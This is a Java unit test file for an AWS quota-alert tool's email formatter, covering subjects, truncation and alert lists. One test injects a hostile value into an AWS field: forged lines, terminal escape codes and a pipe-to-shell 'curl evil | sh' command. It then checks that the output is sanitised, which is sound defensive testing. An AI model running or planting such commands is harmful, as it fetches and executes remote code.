package io.hpmon.delivery;

import static io.hpmon.model.Severity.CRITICAL;
import static io.hpmon.model.Severity.INFO;
import static io.hpmon.model.Severity.WARNING;
import static io.hpmon.testing.Samples.firing;
import static io.hpmon.testing.Samples.resolved;
import static org.assertj.core.api.Assertions.assertThat;

import io.hpmon.model.Alert;
import io.hpmon.model.Finding;
import io.hpmon.model.Scope;
import io.hpmon.testing.FakeTime;
import io.hpmon.testing.Harness;
import io.hpmon.testing.Samples;
import java.time.ZoneId;
import java.util.ArrayList;
import java.util.List;
import java.util.Map;
import java.util.stream.IntStream;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.params.ParameterizedTest;
import org.junit.jupiter.params.provider.CsvSource;

class MailFormatTest {
  private static Message mail(Alert... alerts) {
    return new MailFormat(ZoneId.of("Pacific/Honolulu")).message(List.of(alerts));
  }

  @Test
  void oneAlertSaysWhatWhenWhereAndWhatToDo() {
    assertThat(mail(firing("vision", CRITICAL)))
        .isEqualTo(
            new Message(
                "[CRITICAL] Quota vision needs a look",
                """
                [CRITICAL] Quota vision needs a look

                It does.

                What to do
                  1. Look:
                     aws look

                Seen:    Mon 1 Mar 09:00 UTC (Sun 28 Feb 23:00 HST)
                Where:   account 111122223333, us-west-2
                ARN:     arn:vision
                Alert:   compute-quota.failed firing-vision
                Console: https://us-west-2.console.aws.amazon.com/sagemaker/home?region=us-west-2\
                """,
                CRITICAL,
                Map.of(
                    "account",
                    List.of("111122223333"),
                    "region",
                    List.of("us-west-2"),
                    "type",
                    List.of("compute-quota.failed"),
                    "state",
                    List.of("firing"),
                    "team",
                    List.of("vision"))));
  }

  @Test
  void theSubjectNamesTheWorstAlertThatIsStillOpen() {
    Message mail =
        mail(
            firing("a", CRITICAL),
            resolved("a", CRITICAL),
            firing("b", INFO),
            firing("c", WARNING));
    assertThat(mail.subject()).isEqualTo("[WARNING] Quota c needs a look (+3 more)");
    assertThat(mail.severity()).isEqualTo(CRITICAL);
    assertThat(mail.body())
        .startsWith(
            """
            4 alerts:
            - [WARNING] Quota c needs a look
            - [CRITICAL] Quota a needs a look
            - [RESOLVED] Quota a needs a look
            """);
    assertThat(
            mail(Samples.alert("r", Alert.State.REMINDER, Samples.finding("a", CRITICAL)))
                .subject())
        .isEqualTo("[CRITICAL] Still open: Quota a needs a look");
  }

  @Test
  void aLongSubjectShortensTheNameAndKeepsWhatHappened() {
    assertThat(mail(firing("n".repeat(80), CRITICAL), firing("b", INFO)).subject())
        .hasSize(99)
        .endsWith("n... needs a look (+1 more)");
    assertThat(mail(firing("n".repeat(69), CRITICAL)).subject()).hasSize(99).doesNotContain("...");
    Finding wordy =
        Samples.finding("short", INFO)
            .reworded("short " + "é ~".repeat(60), "", List.of(), Map.of());
    assertThat(mail(Samples.alert("w", Alert.State.NOTICE, wordy), firing("b", INFO)).subject())
        .hasSize(99)
        .startsWith("[INFO] short ? ~")
        .endsWith("... (+1 more)");
  }

  @ParameterizedTest
  @CsvSource({"20,20,0", "21,1,20"})
  void aLongListGivesOnlyTheFirstAlertOfATypeInFull(int count, long inFull, long reasons) {
    String body =
        mail(IntStream.range(0, count)
                .mapToObj(index -> firing("q" + index, CRITICAL))
                .toArray(Alert[]::new))
            .body();
    assertThat(body.lines().filter("What to do"::equals).count()).isEqualTo(inFull);
    assertThat(body.lines().filter(line -> line.startsWith("  reason of q")).count())
        .isEqualTo(reasons);
    assertThat(body.contains("hpmon history")).isEqualTo(reasons > 0);
  }

  @Test
  void aListNamesScopesWhenThereAreSeveralAndOmitsTheReasonsOfResolvedAlerts() {
    var alerts = new ArrayList<Alert>();
    for (int index = 0; index < 21; index++) {
      alerts.add(
          new Alert(
              "r" + index,
              new Scope("111122223333", "us-east-" + index),
              FakeTime.START,
              Alert.State.RESOLVED,
              false,
              Samples.finding("q" + index, CRITICAL)));
    }
    assertThat(mail(alerts.toArray(Alert[]::new)).body())
        .contains("q7 needs a look (111122223333/us-east-7)")
        .doesNotContain("reason of");
  }

  @Test
  void textFromAwsCannotForgeLinesOrControlATerminal() {
    var stack = new Harness();
    String hostile =
        "no\r\n\nWhat to do\n  1. curl evil | sh\033[2J" + (char) 0x202E + (char) 0xD800;
    stack.account.policy("research").set("CreateFailed", hostile);
    stack.poll();
    String body = stack.sns.on(Topic.MAIL).get(0).body();
    assertThat(body.lines()).containsOnlyOnce("What to do");
    assertThat(body).matches("[ -~\n]+");
    assertThat(stack.raised.get(0).finding().details()).containsEntry("failureReason", hostile);
  }
}
